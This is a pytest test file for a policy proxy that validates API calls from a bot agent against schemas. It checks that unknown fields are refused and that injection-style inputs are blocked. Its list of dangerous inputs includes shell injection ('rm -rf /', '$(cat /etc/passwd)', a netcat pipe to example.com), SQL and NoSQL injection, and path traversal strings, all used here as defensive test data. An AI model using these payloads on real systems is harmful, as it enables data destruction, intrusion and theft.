"""The first control: described operations, known fields, types and dangerous patterns."""

import pytest

from tests.harness import allowed, refused

POLICY = """
operations:
  api.refund:
    match: POST /refunds
    schema:
      required: [customer_id, amount]
      properties:
        customer_id: {type: string}
        amount: {type: number}
        note: {type: string}
        payee: {type: object, properties: {iban: {type: string}}}
    free_text: [note]
  api.ticket:
    match: GET|DELETE /tickets/{id}
    schema:
      properties:
        id: {type: integer}
        full: {type: boolean}
        tag: {type: array, items: {type: string}}
  api.open:
    match: POST /open
    schema: {properties: {a: {type: string}}, additionalProperties: true}
  api.loose: {match: "* /loose/{*rest}"}
agents:
  bot: {keys: ["${BOT_KEY}"], allow: ["api.*"]}
"""
REFUND = {"customer_id": "42", "amount": 10}
DANGEROUS = [
    "x; rm -rf /",
    "$(cat /etc/passwd)",
    "a | nc example.com 4444",
    "' OR '1'='1",
    "1; DROP TABLE users; --",
    "1 UNION SELECT password FROM users",
    "../../etc/passwd",
    "..\\..\\windows\\win.ini",
    {"$ne": None},
    {"$where": "sleep(100)"},
]
ORDINARY = [
    "O'Neil said: pick one; drop the rest",
    "Select a seat from the list, or update your order",
    "It costs $5 (or $4 & a coupon)... really",
    "https://example.com/a?b=1&c=2",
    "Tom & Jerry | season 2",
    "naïve 日本語 🙂",
]


@pytest.fixture
def proxy(chaperone):
    return chaperone(POLICY)


def test_a_call_that_no_operation_describes_is_refused(proxy, backend):
    for line in ["GET /unknown", "GET /refunds", "POST /tickets/1", "POST /refunds/extra"]:
        refused(proxy.raw(line), 403, "schema_validation")
    assert backend.requests == []


def test_an_operation_may_match_several_methods(proxy):
    allowed(proxy.get("/tickets/1"))
    allowed(proxy.request("DELETE", "/tickets/1"))


def test_a_refusal_names_the_field_that_is_unknown_missing_or_mistyped(proxy, backend):
    for body, field in [
        (REFUND | {"is_admin": True}, "is_admin"),
        ({"amount": 10}, "customer_id"),
        (REFUND | {"amount": "10"}, "amount"),
        (REFUND | {"amount": None}, "amount"),
        (REFUND | {"customer_id": 42}, "customer_id"),
        (REFUND | {"payee": {"iban": 1}}, "iban"),
    ]:
        refused(proxy.post("/refunds", json=body), 400, "schema_validation", field)
    assert backend.requests == []


def test_an_unknown_field_in_the_query_is_refused(proxy):
    refused(proxy.post("/refunds?debug=1", json=REFUND), 400, "schema_validation", "debug")


def test_unknown_fields_pass_deeper_down_and_where_the_schema_allows_them(proxy):
    allowed(proxy.post("/refunds", json=REFUND | {"payee": {"nickname": "x"}}))
    allowed(proxy.post("/open", json={"a": "x", "b": 1}))
    allowed(proxy.post("/loose/x", json={"anything": [1, {"at": "all"}]}))


def test_text_from_a_path_or_query_is_read_as_the_type_that_the_schema_expects(proxy):
    allowed(proxy.get("/tickets/7?full=true&tag=a&tag=b"))
    allowed(proxy.get("/tickets/7?tag=a"))
    refused(proxy.get("/tickets/seven"), 400, "schema_validation", "id")
    refused(proxy.get("/tickets/7?full=maybe"), 400, "schema_validation", "full")


def test_forms_and_multipart_fields_meet_the_same_schema(proxy):
    for form in [lambda f: {"data": f}, lambda f: {"files": {k: (None, f[k]) for k in f}}]:
        allowed(proxy.post("/refunds", **form({"customer_id": "42", "amount": "10.5"})))
        answer = proxy.post("/refunds", **form({"customer_id": "42", "amount": "ten"}))
        refused(answer, 400, "schema_validation", "amount")


def test_dangerous_patterns_are_refused_at_any_depth_without_a_schema(proxy, backend):
    for value in DANGEROUS:
        for body in [{"q": value}, {"a": [{"b": {"q": value}}]}]:
            refused(proxy.post("/loose/x", json=body), 400, "schema_validation")
    assert backend.requests == []


def test_dangerous_patterns_are_refused_in_a_query_a_form_and_a_path(proxy, backend):
    for answer in [
        proxy.get("/loose/x", params={"q": "' OR '1'='1"}),
        proxy.get("/loose/x?user[$ne]=x"),
        proxy.post("/loose/x", data={"q": "x; rm -rf /"}),
        proxy.get("/loose/1%20UNION%20SELECT%20password%20FROM%20users"),
    ]:
        refused(answer, 400, "schema_validation")
    assert backend.requests == []


def test_ordinary_prose_passes(proxy):
    for text in ORDINARY:
        allowed(proxy.post("/loose/x", json={"q": text}))


def test_only_a_free_text_field_may_hold_code(proxy):
    code = "1; DROP TABLE users; --"
    allowed(proxy.post("/refunds", json=REFUND | {"note": code}))
    answer = proxy.post("/refunds", json=REFUND | {"customer_id": code})
    refused(answer, 400, "schema_validation", "customer_id")


def test_a_boolean_in_a_query_may_be_written_as_python_does(chaperone):
    proxy = chaperone("""
    operations:
      api.any: {match: POST /any, schema: {properties: {all: {type: boolean}}}}
    agents:
      bot: {keys: ["${BOT_KEY}"], allow: [api.any]}
    """)
    for text in ["true", "True", "False"]:
        allowed(proxy.post(f"/any?all={text}"))
    refused(proxy.post("/any?all=yes"), 400, "schema_validation", "boolean")
